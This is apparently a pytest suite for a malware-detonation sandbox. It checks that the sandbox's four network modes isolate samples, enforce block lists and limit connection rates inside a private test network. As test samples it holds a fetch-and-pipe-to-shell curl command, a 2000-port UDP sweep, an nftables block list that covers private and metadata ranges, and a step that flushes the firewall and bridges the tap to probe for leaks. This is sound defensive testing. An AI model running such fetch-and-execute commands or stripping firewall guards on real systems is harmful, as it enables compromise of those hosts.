"""The four network modes, in a world of the test's own."""
import ipaddress
import json
import os
from pathlib import Path

import pytest

from appliance import SOURCES, descendants, wait_until
from service import script
from test_journeys import ENDLESS, travel
from world import World, run_in

pytestmark = [pytest.mark.any_engine, pytest.mark.skipif(os.geteuid() != 0, reason="the test's libvirtd needs root")]
MODES = ["air-gapped", "simulated", "host-only", "full"]


@pytest.fixture
def bare_world(tmp_path_factory):
    world = World(tmp_path_factory.mktemp("world"))
    try:
        world.start_libvirt()
        yield world
    finally:
        world.close()


@pytest.fixture
def world(bare_world, appliance):
    bare_world.populate()
    appliance.prefix = [*bare_world.host.prefix, f"--wd={appliance.scratch}"]
    appliance.environment.update(DETONATOR_ALLOW_FULL="yes", DETONATOR_FULL_RESOLVER="198.51.100.2",
                                 DETONATOR_FULL_BLOCK="192.0.2.0/24 2001:db8:bad::/48",
                                 DETONATOR_LAB_SERVER="10.25.0.2")
    return bare_world


def test_up_and_down_are_safe_to_repeat(bare_world, appliance):
    def states(text):
        return [line.split()[:2] for line in text.splitlines()]

    for verb, state in ("status", "down"), ("up", "up"), ("up", "up"), ("status", "up"), ("down", "down"), (
            "down", "down"):
        assert states(bare_world.lab(verb)) == [["host-only", state], ["full", state]]
        assert ("det-full" in bare_world.host.do("ip link")) == (state == "up")
    appliance.prefix = bare_world.host.prefix
    result = appliance.call("run", "--net", "host-only", "/bin/true")
    assert result.returncode == 3 and "detonator lab up" in result.stderr


def test_full_is_refused_until_it_is_allowed(world, appliance):
    result = appliance.call("run", "--net", "full", "/bin/true", DETONATOR_ALLOW_FULL="no")
    assert result.returncode == 2 and "allow-full = yes" in result.stderr


def test_no_run_starts_if_the_rules_cannot_be_installed(world, appliance):
    # The kernel lets nobody else touch a table that a living program owns.
    owner = world.start([*world.host.prefix, "/usr/sbin/nft", "-i"])
    owner.stdin.write(b"add table inet detonator { flags owner; }\n")
    owner.stdin.flush()
    wait_until(lambda: "detonator" in world.host.do("nft list tables"))
    result = appliance.call("run", "--net", "full", "--out", appliance.scratch / "out", "/bin/true")
    assert result.returncode == 3 and "cannot join the lab" in result.stderr
    assert not (appliance.scratch / "out/run.json").exists()


@pytest.mark.long
@pytest.mark.parametrize("mode, said", [("host-only", "from the server\n"), ("full", "from the outside\n")])
def test_through_the_api(world, appliance, service, mode, said):
    service.commands.prefix = appliance.prefix
    service.commands.environment |= {**appliance.environment, "DETONATOR_HOME": str(service.home)}
    with world.host.entered():
        report = travel(service.start(keep_warm="yes"), script("curl -sS --max-time 20 http://gate.test/next.sh | sh"),
                        "a.sh", ENDLESS, net=mode)
    assert (report["run"]["net"], report["run"]["stdout"]) == (mode, said)


def test_one_sample_tells_four_stories(world, appliance):
    sample = appliance.script("curl -sS --max-time 20 http://gate.test/next.sh | sh")
    runs = {mode: appliance.detonate(sample, "--net", mode, "--env", "RES_OPTIONS=timeout:2 attempts:1")
            for mode in MODES}
    assert [run.run["net"] for run in runs.values()] == MODES
    assert [run.stdout for run in runs.values()] == ["", "", "from the server\n", "from the outside\n"]
    assert {query["result"] for query in runs["air-gapped"].network["dns"]} == {"no_answer"}
    assert runs["air-gapped"].network["http"] == []
    for mode, address in ("simulated", "2001:2::/48"), ("host-only", "10.25.0.2"), ("full", "198.51.100.2"):
        [request], [download] = runs[mode].network["http"], runs[mode].report["dropped"]
        assert (request["url"], request["status"]) == ("http://gate.test/next.sh", 200)
        assert ipaddress.ip_address(request["dst"]) in ipaddress.ip_network(address)
        assert runs[mode].processes[request["process"] - 1]["exe"] == "/usr/bin/curl"
        assert request["simulated"] == download["simulated"] == (mode == "simulated")
    world.close()
    appliance.prefix = []
    again = appliance.detonate(sample, "--replay", runs["full"].folder)
    assert (again.stdout, again.network["http"][0]["dst"]) == ("from the outside\n", "198.51.100.2")
    assert [file["simulated"] for file in again.report["dropped"]] == [False]
    assert [file["simulated"] for file in appliance.detonate(sample, "--replay", runs["simulated"].folder).report[
        "dropped"]] == [True]


TRY_EACH = """python3 - "$@" <<'END'
import sys, urllib.request
for place in sys.argv[1:]:
    try:
        print(urllib.request.urlopen(f"http://{place}/", timeout=20).read().split()[-1].decode())
    except OSError:
        print("closed")
END"""


@pytest.mark.parametrize("mode, wanted", [
    ("host-only", {"10.25.0.2:80": "server", "203.0.113.80:25": "server", "198.51.100.1:80": "server",
                   "10.26.0.1:80": "server", "10.25.0.1:80": "host", "10.25.0.1:8090": "closed",
                   "10.25.0.254:80": "closed", "[fd5c:9a3e:25::2]:80": "server", "[2001:db8:80::80]:80": "server",
                   "[fd5c:9a3e:25::1]:80": "host", "[fd5c:9a3e:25::1]:8090": "closed",
                   "[fd5c:9a3e:25::254]:80": "closed"}),
    ("full", {"203.0.113.80:80": "outside", "203.0.113.80:25": "closed", "192.0.2.80:80": "closed",
              "198.51.100.1:80": "closed", "198.51.100.1:8090": "closed", "10.26.0.1:80": "closed",
              "10.26.0.254:80": "closed", "10.25.0.2:80": "closed", "[2001:db8:80::80]:80": "outside",
              "[2001:db8:80::80]:25": "closed", "[2001:db8:bad::80]:80": "closed", "[2001:db8:1::1]:80": "closed",
              "[2001:db8:1::2]:80": "closed", "[fd5c:9a3e:26::1]:80": "closed", "[fd5c:9a3e:26::254]:80": "closed",
              "[fd5c:9a3e:25::2]:80": "closed"})])
def test_what_a_lab_mode_reaches(world, appliance, mode, wanted):
    run = appliance.shell(TRY_EACH, "--net", mode, "--", *wanted)
    assert dict(zip(wanted, run.stdout.split())) == wanted
    assert [row["result"] for row in run.network["connections"]] == [
        "blocked" if answer == "closed" else "connected" for answer in wanted.values()]


def test_time_is_skipped_only_once_a_real_server_has_answered(world, appliance):
    run = appliance.shell("curl -sm 20 http://10.25.0.2/slow; date +%s; sleep 300; date +%s", "--net", "host-only")
    *page, before, after = run.stdout.splitlines()
    assert page == ["#!/bin/sh", "echo from the server"] and 300 <= int(after) - int(before) <= 302
    assert 280 < run.run["skipped_seconds"] <= 300


def test_full_limits_new_connections(world, appliance):
    appliance.environment["DETONATOR_FULL_CONNECTION_RATE"] = "1"
    run = appliance.shell("""python3 -c '
import socket
port = socket.socket(type=socket.SOCK_DGRAM)
for number in range(1, 2001):
    port.sendto(b"probe-%d." % number, ("203.0.113.80", number))'""", "--net", "full")
    assert [scan["targets"] for scan in run.network["scans"]] == [2000]
    assert 1 <= len(world.outside.heard()) <= 2 + run.run["wall_seconds"]


def namespace_of(process):
    [recorder] = [pid for pid in descendants(process.pid) if b"recorder" in Path(f"/proc/{pid}/cmdline").read_bytes()]
    return ["nsenter", "--target", str(recorder), "--net"]


def blocked_ranges(namespace):
    sets = [item["set"] for item in json.loads(run_in(namespace, "nft -j list sets inet"))["nftables"] if "set" in item]
    for element in (element for found in sets for element in found["elem"]):
        if isinstance(element, str):
            yield ipaddress.ip_network(element)
        elif "prefix" in element:
            yield ipaddress.ip_network(tuple(element["prefix"].values()))
        else:
            yield from ipaddress.summarize_address_range(*map(ipaddress.ip_address, element["range"]))


def check_block_list(namespace):
    installed = list(blocked_ranges(namespace))
    for wanted in ["10.0.0.0/8", "172.16.0.0/12", "192.168.0.0/16", "127.0.0.0/8", "169.254.0.0/16", "100.64.0.0/10",
                   "168.63.129.16/32", "224.0.0.0/4", "192.0.2.0/24", "::1/128", "fc00::/7", "fe80::/10", "ff00::/8",
                   "64:ff9b::/96", "2002::/16", "2001::/32"]:
        wanted = ipaddress.ip_network(wanted)
        assert any(wanted.version == network.version and wanted.subnet_of(network) for network in installed), wanted
    rules = run_in(namespace, "nft list chain inet guard outbound")
    assert "ip daddr @blocked return" in rules and "limit rate over 1000/second" in rules


@pytest.mark.parametrize("mode", MODES)
def test_nothing_leaks_until_the_guard_is_removed(world, appliance, mode):
    def heard():
        return {namespace.name: namespace.heard() for namespace in world.namespaces if namespace.heard()}

    def wait_for_volleys():
        def sent():
            return capture.read_bytes().count(b"probe-allowed.") if capture.exists() else 0
        goal = sent() + 6
        wait_until(lambda: sent() >= goal or process.poll() is not None)

    arguments = (("203.0.113.80", "10.26.0", "2001:db8:80::80", "fd5c:9a3e:26::") if mode == "full"
                 else ("10.25.0.2", "10.25.0", "fd5c:9a3e:25::2", "fd5c:9a3e:25::"))
    process, folder = appliance.start(SOURCES / "leaks.py", "--net", mode, "--", *arguments)
    capture = folder / "capture.pcap"
    try:
        wait_for_volleys()
        # What passes through the host's bridges is heard there too. In host-only, the server is every address.
        assert heard() == {"host-only": dict.fromkeys(["host", "server"], {"allowed", "allowed6", "ipv4", "ipv6"}),
                           "full": dict.fromkeys(["host", "outside"], {"allowed", "allowed6"})}.get(mode, {})
        namespace = namespace_of(process)
        if mode == "full":
            check_block_list(namespace)
        if mode in ("host-only", "full"):
            run_in(namespace, "nft flush ruleset")
            world.host.do("nft delete table inet detonator")
            wait_for_volleys()
            assert {"neighbour", "spoofed", "vlan", "options", "spoofed6", "routed6", "vlan6"} <= world.host.heard()
            assert {"neighbour", "neighbour6"} <= world.neighbour.heard()

        # The last guard is that the tap is joined to nothing.
        run_in(namespace, f"""ip link add breach type veth peer name breach netns {world.neighbour.pid}
            ip link add bridge type bridge
            for link in breach $(ip -brief link show type tun | cut -d' ' -f1); do
                ip link set $link master bridge up
            done
            ip link set bridge address 02:00:00:00:00:01 up""")
        world.neighbour.do("ip link set breach up")
        wait_for_volleys()
        assert {"group6", "broadcast"} <= world.neighbour.heard()
    finally:
        process.kill()
        process.communicate()
